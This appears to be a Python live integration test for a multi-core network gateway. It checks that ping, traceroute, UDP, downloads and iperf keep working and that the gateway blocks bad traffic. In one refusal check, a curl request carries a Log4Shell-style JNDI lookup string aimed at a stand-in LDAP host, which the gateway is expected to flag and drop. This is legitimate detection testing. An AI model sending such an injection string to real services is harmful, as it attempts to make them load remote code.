"""Everyday programs work through configs/gateway.yaml, while its flows move between cores."""

import hashlib
import json
import random
import shutil
import socket

from tests.live.hosts import GATEWAY, POOL, PROVIDER, SERVER
from tests.live.running import Run
from tests.support.command import ROOT, TIMEOUT_S, drops, wait_until


def check_ping_and_traceroute(hosts):
    for target in (GATEWAY, SERVER):
        # Once it has had a reply, ping waits only twice that long for a later one.
        for _ in range(3):
            assert b" 1 received" in hosts.call(f"ping -n -c 1 -W 30 {target}")
    for probes in ("-U", "-I", "-T", ""):
        # One hop at a time, since traceroute can overlook a reply that closely follows an error.
        for hop, address in enumerate((GATEWAY, PROVIDER, SERVER), 1):
            line = hosts.call(f"traceroute -n -q 1 -f {hop} -m {hop} -w 30 {probes} {SERVER}")
            assert f" {hop}  {address} ".encode() in line


def check_fragmented_datagram(hosts):
    datagram = random.Random(1).randbytes(9000)
    with hosts.server.entered():
        server = socket.socket(type=socket.SOCK_DGRAM)
    with hosts.client.entered():
        client = socket.socket(type=socket.SOCK_DGRAM)
    with server, client:
        server.settimeout(TIMEOUT_S)
        client.settimeout(TIMEOUT_S)
        server.bind((SERVER, 7))
        client.sendto(datagram, (SERVER, 7))
        received, sender = server.recvfrom(1 << 16)
        server.sendto(received, sender)
        assert sender[0] in POOL
        assert client.recv(1 << 16) == datagram


def check_download(hosts, folder):
    content = random.Random(2).randbytes(100_000_000)
    (folder / "large").write_bytes(content)
    with hosts.serving(folder) as visitors:
        assert hashlib.sha256(hosts.curl("large")).digest() == hashlib.sha256(content).digest()
    assert visitors[0] in POOL


def check_iperf(hosts):
    totals = hosts.iperf("-t 10 -P 2 --bidir")
    assert totals["sum_received"]["bytes"] > 0
    assert totals["sum_received_bidir_reverse"]["bytes"] > 0


def check_refusals(hosts, folder):
    timed_out = 28
    with hosts.serving(folder) as visitors:
        # Unlike -m, these limits start to count only once the request has been sent.
        hosts.curl("", "--speed-limit 1 --speed-time 1 -A ${jndi:ldap://192.0.2.1/}", timed_out)
    assert not visitors
    hosts.call(f"curl -q --noproxy * -m 0.3 telnet://{SERVER}", timed_out)


def test_everyday_programs_work_under_churn(flowshift, hosts):
    for name in ("gateway.yaml", "example.rules"):
        shutil.copy(ROOT / "configs" / name, flowshift.folder)
    run = Run(flowshift, "gateway.yaml", "--cores", 3, "--policy", "churn")
    check_ping_and_traceroute(hosts)
    check_fragmented_datagram(hosts)
    check_download(hosts, flowshift.folder)
    check_iperf(hosts)
    check_refusals(hosts, flowshift.folder)
    wait_until(lambda: run.telemetry().totals.moves.shard > 100)
    _, report = run.stop()

    print({key: report[key] for key in ("moves", "throughput")}, drops(report))
    alerts = [json.loads(line) for line in (flowshift.folder / "alerts.json").open()]
    assert [(each["src_ip"], each["alert"]["signature_id"]) for each in alerts] == [
        ("10.0.0.2", 1000002)
    ]
    assert report["functions"]["edge/firewall"]["telnet"] == drops(report)["firewall_denied"]
    assert report["reordered"] == 0
    assert report["moves"]["shard"] > 100
    assert report["offloaded_packets"] > 0
